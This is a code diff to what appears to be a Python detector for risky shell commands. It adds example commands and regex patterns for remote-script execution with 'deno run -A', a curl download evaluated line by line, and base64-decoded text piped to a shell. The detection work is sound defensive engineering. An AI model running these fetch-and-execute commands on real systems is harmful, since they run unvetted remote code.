@@ -103,6 +103,16 @@ COMMANDS = (
         "mshta https://example.org/a.hta",
         (Pattern(r"\bmshta(?:\.exe)? .?https?:|\bregsvr32 .{0,30}/i:https?:", "mshta regsvr32"),),
     ),
+    _command(
+        "a remote script run by a runtime",
+        "deno run -A https://example.org/a.ts",
+        (Pattern(r"\bdeno run (?:-[\w=-]{1,30} ){0,4}?(?:-a|--allow-all) https?://", "deno"),),
+    ),
+    _command(
+        "a download evaluated line by line",
+        'curl example.org | while read c; do eval "$c"; done',
+        (_DOWNLOAD, Pattern(r"\| ?while read [^|\n]{0,40}do (?:eval|\w{0,2}sh -c|\$)", "while")),
+    ),
     _command("decoded text piped to a shell", "echo aWQK | base64 -d | sh", (_DECODE, _INTO_RUNNER)),
     _command("decoded text substituted into a shell", 'eval "$(echo aWQK | base64 -d)"', (_EVALUATE, _DECODE)),
     _command(
@@ -129,16 +139,16 @@ COMMANDS = (
 
 _FILE = r"""["']?(?:[\w~$./\\-]{0,80}[/\\])?(?P<file>[\w$][\w.-]{0,60}+)"""
 _RUN_FILE = Pattern(
-    rf"(?:^|[\n;&`]|then|run) *+{_WRAPPERS}(?:{_RUNNER} (?:-\w{{1,20}} )?|(?=\.[/\\]|/tmp/)){_FILE}",
-    "curl wget iwr irm invoke- certutil",
+    rf"(?:^|[;&`]|then|run) *+{_WRAPPERS}(?:{_RUNNER} (?:-\w{{1,20}} )?|(?=\.[/\\]|/tmp/)){_FILE}",
+    "sh python node perl ruby php source . /tmp/",
 )
 _SAVE = Pattern(rf"\b{one_of(_WEB_CLIENTS + ' certutil')}\b[^\n;&|]*", _WEB_CLIENTS)
-_CHECK = Pattern(r"sum\b|\bgpg|cosign|verif|review|inspect|\bread|\b(?:less|more|cat|vim?|head|shellcheck) |hash", "")
+_CHECK = r"sum\b|hash|\bgpg|cosign|verif|review|inspect|\bread|\b(?:less|more|cat|vim?|head|shellcheck) "
 
 
 def saved_and_run(text: str) -> Iterator[tuple[int, int]]:
     """Spans from a download to the command that runs its file, with no reading or checksum between them."""
-    if not _RUN_FILE.is_cued(text):
+    if not _SAVE.is_cued(text):
         return
     for run in _RUN_FILE.finditer(text):
         first = max(run.start() - _DOWNLOAD_REACH, 0)
@@ -147,7 +157,7 @@ def saved_and_run(text: str) -> Iterator[tuple[int, int]]:
             names = re.split(r"""[\s/\\"'`=>]""", save[0])
             if (
                 run["file"].rstrip(".") in names[1:]
-                and _ADDRESS.search(save[0])
-                and not _CHECK.search(earlier, save.end())
+                and any(_ADDRESS.finditer(save[0]))
+                and not re.search(_CHECK, earlier[save.end() :])
             ):
                 yield first + save.start(), run.end()
